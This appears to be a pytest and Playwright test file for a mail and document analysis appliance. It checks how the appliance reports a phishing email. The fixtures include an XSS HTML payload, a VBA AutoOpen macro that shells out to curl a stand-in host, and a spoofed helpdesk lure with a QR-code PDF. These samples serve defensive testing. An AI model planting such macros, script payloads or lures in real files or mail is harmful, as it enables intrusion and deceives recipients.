"""Mail and documents through the service, with real confinement, and their pages in a browser."""

import pytest
from playwright.sync_api import expect

from tests.appliance import ONLY_READING, blocking, findings
from tests.browser import browse, log_in, look
from tests.builders import documents as made
from tests.builders.mail import FAILED, RECEIVED, mail, part, reported
from tests.facts.test_lures import LURES
from tests.intake.test_saved_mail import SAVED
from tests.serving import Service

pytestmark = pytest.mark.guest

HOSTILE = '<img src="https://track.example/p.gif" onerror="alert(1)"><script>alert(2)</script>'
MACRO = 'Sub AutoOpen()\nShell "cmd /c curl https://macro.example/a" \' <script>alert(3)</script>\nEnd Sub'
PDF = made.as_pdf("Scan to keep your MFA", picture=made.qr_code("https://qr-login.example/mfa"), pages=2)
PHISH = mail(
    "Your password expires today.",
    f'<a href="https://login.c0rp-support.example/reset">https://portal.corp.example/</a>{HOSTILE}',
    {"mfa.pdf": PDF, "budget.docm": made.as_docm(MACRO), "logo.png": made.logo()},
    sender='"IT Helpdesk it@corp.example" <alerts@c0rp-support.example>',
    subject="Password expires <b>today</b>",
    headers=["Reply-To: collect@other.example", "Return-Path: <bounce@bulk.example>", FAILED, RECEIVED],
)


@pytest.fixture(scope="module")
def service(shared_appliance):
    shared_appliance.configure(
        ONLY_READING
        + '[mail]\ndomains = ["corp.example"]\nexecutives = ["Alex Sample"]\ntrusted_domains = ["partner.example"]\n'
    )
    with Service(shared_appliance) as running:
        yield running


@pytest.fixture(scope="module")
def number(service):
    return service.report(service.submit(reported(part("message/rfc822", PHISH)), "reported.eml"))["id"]


def test_every_reader_works_in_its_jail(service):
    submitted = {rules: service.submit(data, "sample") for rules, data in LURES.items()}
    missed = {rules: set(rules.split()) - findings(service.report(one)).keys() for rules, one in submitted.items()}
    assert {rules: absent for rules, absent in missed.items() if absent} == {}


@pytest.mark.parametrize("form", ["msg", "TNEF", "signed and opaque"])
def test_the_attachment_of_a_wrapped_mail_is_run(service, form):
    report = service.report(service.submit(SAVED[form], "sample"))
    (child,) = report["children"]
    assert service.report(child["id"])["run"]["stdout"] == "hello\n"
    assert list(blocking(report)) == ["links_not_followed"]


def test_a_mail_needs_no_guest_to_be_clean(service):
    with service.client() as client:
        report = client.analyze(mail("See https://wiki.corp.example/", files={"a.pdf": made.as_pdf()}))
    assert report.verdict == "clean"
    assert report.run is None


def test_its_first_screen_says_who_sent_it_where_its_links_go_what_is_attached_and_what_to_block(service, number):
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        page.goto(f"/analyses/{number}")
        look(page, "mail-overview")
        for card, says in {
            "#sender": "alerts@c0rp-support[.]example",
            "#links": "hxxps://login[.]c0rp-support[.]example/reset",
            "#attached": "budget.docm",
            "#block": "alerts@c0rp-support[.]example",
        }.items():
            box = page.locator(card).bounding_box()
            assert says in page.inner_text(card)
            assert box["y"] + box["height"] <= page.viewport_size["height"], card
        assert "Recorded by our server" in page.inner_text("#sender")
        assert "staff@corp.example" in page.inner_text("#sender")
        assert page.inner_text("h2.subject-line") == "Password expires <b>today</b>"


def test_evidence_leads_to_the_header_the_link_and_the_macro(service, number):
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        for name, evidence, shows in (
            ("header", "recorded dmarc=fail", "spf=fail"),
            ("link", "A link shows portal.corp.example", "login[.]c0rp-support[.]example"),
            ("macro", "Module1.bas: Shell", "Sub AutoOpen()"),
        ):
            page.goto(f"/analyses/{number}")
            page.goto(page.locator(f"a.evidence:has-text('{evidence}')").first.get_attribute("href"))
            assert shows in page.inner_text(":target")
            look(page, f"mail-{name}")
        page.click("nav.tabs >> text=Documents")
        look(page, "mail-read")
        page.click("text=mfa.pdf")
        expect(page.locator(".pages img").first).to_have_js_property("naturalWidth", 612, timeout=30_000)
        look(page, "mail-pdf")
        page.goto(f"/analyses/{service.report(service.submit(PDF, 'mfa.pdf'))['id']}")
        assert "qr-login[.]example" in page.inner_text("#links")
        look(page, "document-overview")


def test_only_a_picture_that_the_appliance_drew_is_served(service, number):
    logo = next(one["sha256"] for one in service.report(number)["members"] if one["path"].endswith("logo.png"))
    with service.logged_in() as browser:
        assert browser.get(f"/analyses/{number}/pictures/{logo}.png").status_code == 404


def test_a_mail_is_found_by_its_links_its_sender_and_its_subject(service, number):
    for query in ("domain:qr-login.example", "domain:other.example", "url:login.c0rp", '"expires <b>today"'):
        assert number in [one["id"] for one in service.api.get("/analyses", params={"q": query}).json()["items"]], query


def test_a_rule_can_be_written_from_its_facts_and_tried_on_it(service, number):
    line = "from alerts@c0rp-support.example"
    rule = f'rule ours {{ meta: target = "facts" strings: $a = "\\n{line}\\t" condition: $a }}'
    tried = service.appliance.run("rules", "try", service.appliance.sample(rule, "ours.yar"), number)
    assert f"\n{line}\t" in service.api.get(f"/analyses/{number}/facts").text
    assert f"trial:ours\tIn forwarded.eml: {line.capitalize()}" in tried.stdout, tried.stderr


def test_rescoring_applies_todays_trusted_domains(appliance):
    first = appliance.analyze(mail("See https://partner.example/"))
    appliance.configure('[mail]\ntrusted_domains = ["partner.example"]\n')
    appliance.run("rescore", first["id"])
    assert first["verdict"] == "inconclusive"
    assert "CLEAN" in appliance.run("report", first["id"]).stdout
